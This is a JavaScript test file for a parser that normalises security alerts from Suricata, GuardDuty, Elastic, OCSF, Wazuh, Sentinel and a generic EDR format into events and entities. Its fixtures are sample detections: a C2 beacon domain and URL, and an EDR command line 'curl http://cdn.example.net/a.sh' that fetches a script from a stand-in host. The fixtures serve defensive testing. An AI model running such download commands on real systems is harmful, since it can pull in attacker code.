import assert from 'node:assert/strict'
import { test } from 'node:test'
import { listed, read, SHA256, suricataAlert } from './files.js'

const AT = '2026-03-04T10:15:00.123Z'
const guardDuty = {
  Type: 'Backdoor:EC2/C&CActivity.B',
  Severity: 8,
  CreatedAt: '2026-03-05T00:00:00Z',
  Resource: { ResourceType: 'Instance', InstanceDetails: { InstanceId: 'i-0abc' } },
  Service: { EventFirstSeen: AT, Action: { DnsRequestAction: { Domain: 'c2.example.net' } } },
}

const ALERTS = [
  [
    'SURICATA_EVE',
    suricataAlert,
    'Beacon to a known server',
    'DOMAIN c2.example.net',
    'IPV4 192.0.2.10',
    'IPV4 203.0.113.5',
    'URL http://c2.example.net/gate.php',
  ],
  ['GUARDDUTY', { Findings: [guardDuty] }, guardDuty.Type, 'DOMAIN c2.example.net', 'HOST i-0abc'],
  [
    'GUARDDUTY',
    { time: '2026-03-06T00:00:00Z', detail: guardDuty },
    guardDuty.Type,
    'DOMAIN c2.example.net',
    'HOST i-0abc',
  ],
  [
    'ECS',
    {
      hits: {
        hits: [
          {
            _source: {
              '@timestamp': AT,
              'event.kind': 'signal',
              'kibana.alert.rule.name': 'Odd child',
              'kibana.alert.severity': 'high',
              'kibana.alert.rule.references': ['https://docs.example.org/rule'],
              host: { name: 'WEB-01', os: { version: '10.2.0.1' } },
              process: { name: 'cmd.exe', hash: { sha256: SHA256 } },
            },
          },
        ],
      },
    },
    'Odd child',
    ...['HOST web-01', 'PROCESS cmd.exe', `SHA256 ${SHA256}`],
  ],
  [
    'OCSF',
    {
      class_uid: 2004,
      severity_id: 4,
      time: Date.parse(AT),
      finding_info: { title: 'Odd login', attacks: [{ technique: { uid: 'T1078' } }] },
      evidences: [{ src_endpoint: { ip: '203.0.113.5' }, user: { name: 'svc_sql' } }],
      resources: [{ uid: 'r1' }],
    },
    'Odd login',
    ...['ATTACK_TECHNIQUE T1078', 'IPV4 203.0.113.5', 'USER_ACCOUNT svc_sql'],
  ],
  [
    'WAZUH',
    {
      timestamp: '2026-03-04T10:15:00.123+0000',
      rule: { level: 12, description: 'Many failures', mitre: { id: ['T1110'] } },
      agent: { id: '001', name: 'web-01' },
      data: { srcip: '203.0.113.5', dstuser: 'root' },
    },
    'Many failures',
    ...['ATTACK_TECHNIQUE T1110', 'HOST web-01', 'IPV4 203.0.113.5', 'USER_ACCOUNT root'],
  ],
  [
    'SENTINEL',
    {
      SystemAlertId: '1',
      AlertName: 'Rare sign-in',
      AlertSeverity: 'High',
      StartTime: AT,
      Entities: JSON.stringify([
        { Type: 'ip', Address: '203.0.113.5' },
        { Type: 'account', Name: 'svc_sql' },
        { Type: 'file', Name: 'a.zip' },
      ]),
    },
    'Rare sign-in',
    ...['FILE_NAME a.zip', 'IPV4 203.0.113.5', 'USER_ACCOUNT svc_sql'],
  ],
  [
    'SENTINEL',
    {
      value: [
        {
          properties: {
            alertDisplayName: 'Rare sign-in',
            severity: 'High',
            startTimeUtc: AT,
            compromisedEntity: 'web-01',
          },
        },
      ],
    },
    'Rare sign-in',
    'HOST web-01',
  ],
  [
    'JSON_ALERT',
    {
      detectedTime: AT,
      title: 'Odd download',
      priority: 'major',
      computerName: 'web-01',
      consoleLink: 'https://edr.example.org/1',
      details: { commandLine: 'curl http://cdn.example.net/a.sh' },
    },
    'Odd download',
    ...['HOST web-01', 'URL http://cdn.example.net/a.sh'],
  ],
]

for (const [format, alert, title, ...entities] of ALERTS) {
  test(`reads a ${format} alert that starts with ${Object.keys(alert)[0]}`, async () => {
    const draft = await read(alert)
    assert.deepEqual([draft.format, draft.subject.title, draft.subject.severity], [format, title, 'HIGH'])
    assert.deepEqual(listed(draft), entities)
    const [{ occurredAt, type, entityKeys, evidence }] = draft.events
    assert.deepEqual([occurredAt.toISOString(), type, entityKeys.length], [AT, 'ALERT', entities.length])
    assert.ok(draft.evidence[evidence].content.includes(title))
  })
}

test('reads NDJSON line by line, keeps each line as written, and names the one with no time', async () => {
  const lines = [
    JSON.stringify(suricataAlert).replace('"flow_id":1', '"flow_id":9007199254740993'),
    '{"title":"Undated"}',
  ]
  const draft = await read(lines.join('\r\n\r\n'))
  assert.deepEqual(
    draft.evidence.map(({ content }) => content),
    lines,
  )
  assert.deepEqual([draft.events.length, draft.warnings.map(({ location }) => location)], [1, ['line 3']])
})

test('an alert has one key however it is laid out', async () => {
  const reordered = JSON.stringify(Object.fromEntries(Object.entries(suricataAlert).toReversed()))
  const [first, second] = await Promise.all([read(suricataAlert), read(reordered)])
  assert.equal(first.events[0].key, second.events[0].key)
})
